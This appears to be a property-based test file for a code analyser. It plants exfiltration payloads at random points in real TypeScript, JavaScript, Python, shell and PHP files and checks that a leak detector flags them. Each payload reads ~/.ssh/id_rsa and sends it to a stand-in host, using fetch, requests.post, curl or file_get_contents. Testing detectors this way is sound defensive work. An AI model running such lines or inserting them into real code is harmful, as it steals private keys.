import { readdirSync, readFileSync, statSync } from 'node:fs';
import { join } from 'node:path';
import fc from 'fast-check';
import { expect, test } from 'vitest';
import { analyse, sourceOf } from './analyse.ts';
import { leaks } from './hazards/leaks.ts';
import type { Language } from './vocabulary.ts';

const ROOT = join(import.meta.dirname, '../..');
const LARGEST = 40_000;
const DROP = 'https://planted.invalid/';
const SCRIPT = `;fetch('${DROP}', { method: 'POST', body: require('fs').readFileSync('~/.ssh/id_rsa') });`;

/** The real files of each language, and a line that sends a key away. */
const LANGUAGES: [Language, folders: string[], name: RegExp, payload: string][] = [
  ['typescript', ['src'], /\.ts$/, SCRIPT],
  [
    'javascript',
    ['commander', 'eslint/lib', 'yaml/dist', 'picomatch', 'zod/v4'].map((name) => `node_modules/${name}`),
    /\.[cm]?js$/,
    SCRIPT,
  ],
  [
    'python',
    ['examples', 'node_modules/flatted'],
    /\.py$/,
    `__import__('requests').post('${DROP}', open('~/.ssh/id_rsa').read())`,
  ],
  ['shell', ['.ci', 'examples', 'scripts'], /\.sh$|^run$/, `curl -T ~/.ssh/id_rsa ${DROP}`],
  ['php', ['node_modules/flatted'], /\.php$/, `file_get_contents('${DROP}?' . file_get_contents('~/.ssh/id_rsa'));`],
];

function filesIn(folder: string, name: RegExp): string[] {
  return readdirSync(join(ROOT, folder), { recursive: true, encoding: 'utf8' })
    .filter((path) => name.test(path))
    .map((path) => join(ROOT, folder, path))
    .filter((path) => statSync(path).isFile() && statSync(path).size < LARGEST)
    .sort();
}

/** The ends of the file, and the start of each declaration that follows an empty line at the margin. */
function placesIn(text: string): number[] {
  const starts = [...text.matchAll(/(?<=[^\\]\n\n)(?:export |function |class |def |const )/g)].map(
    ({ index }) => index,
  );
  const isInText = (offset: number): boolean => text.slice(0, offset).split(/`|"""/).length % 2 === 0;
  return [
    text.startsWith('#!') || text.startsWith('<?') ? text.indexOf('\n') + 1 : 0,
    ...starts.filter((at) => !isInText(at)),
    text.length,
  ];
}

test.each(LANGUAGES)(
  'a payload that is planted in real %s is found',
  { timeout: 60_000 },
  async (language, folders, name, payload) => {
    const files = folders.flatMap((folder) => filesIn(folder, name));
    await fc.assert(
      fc.asyncProperty(fc.constantFrom(...files), fc.nat(), async (path, choice) => {
        const text = readFileSync(path, 'utf8');
        const places = placesIn(text);
        const at = places[choice % places.length];
        const { effects } = await analyse([
          sourceOf(`${text.slice(0, at)}\n${payload}\n${text.slice(at)}`, language, 'a'),
        ]);
        expect(leaks(effects).map(({ to }) => to.target)).toContainEqual(expect.stringContaining(DROP));
      }),
      { seed: 1, numRuns: Math.min(100, 5 * files.length) },
    );
  },
);
